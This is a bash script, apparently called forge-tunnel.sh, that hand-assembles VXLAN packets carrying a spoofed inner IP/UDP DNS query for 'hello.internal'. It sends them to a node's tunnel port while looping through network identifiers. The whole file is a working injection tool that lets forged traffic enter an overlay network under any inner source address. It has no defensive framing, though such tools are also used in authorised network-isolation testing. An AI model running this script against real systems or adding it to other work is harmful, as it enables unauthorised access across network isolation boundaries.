#!/bin/bash
# Sends a node's tunnel port well-formed VXLAN packets with a made-up token. Each holds a DNS query.
# usage: forge-tunnel.sh NODE_ADDRESS PORT COUNT INNER_SOURCE INNER_DESTINATION
set -euo pipefail

hex() {
    local IFS=.
    # shellcheck disable=SC2086
    printf %02x $1
}

checksum() {
    local i sum=0
    for ((i = 0; i < ${#1}; i += 4)); do sum=$((sum + 16#${1:i:4})); done
    printf %04x $((0xffff - sum % 0xffff))
}

query=0001010000010000000000000568656c6c6f08696e7465726e616c0000010001
udp=$(printf 9c400035%04x0000%s $((8 + ${#query} / 2)) "$query")
start=$(printf 4500%04x000040004011 $((20 + ${#udp} / 2)))
addresses=$(hex "$4")$(hex "$5")
frame=020000000002020000000001"0800$start$(checksum "$start$addresses")$addresses$udp"

packet=$(mktemp)
for ((vni = 0; vni < $3; vni++)); do
    printf 08000000%06x00%s "$vni" "$frame" | xxd -r -p >"$packet"
    # One write, and so one datagram.
    dd if="$packet" status=none >"/dev/udp/$1/$2"
done
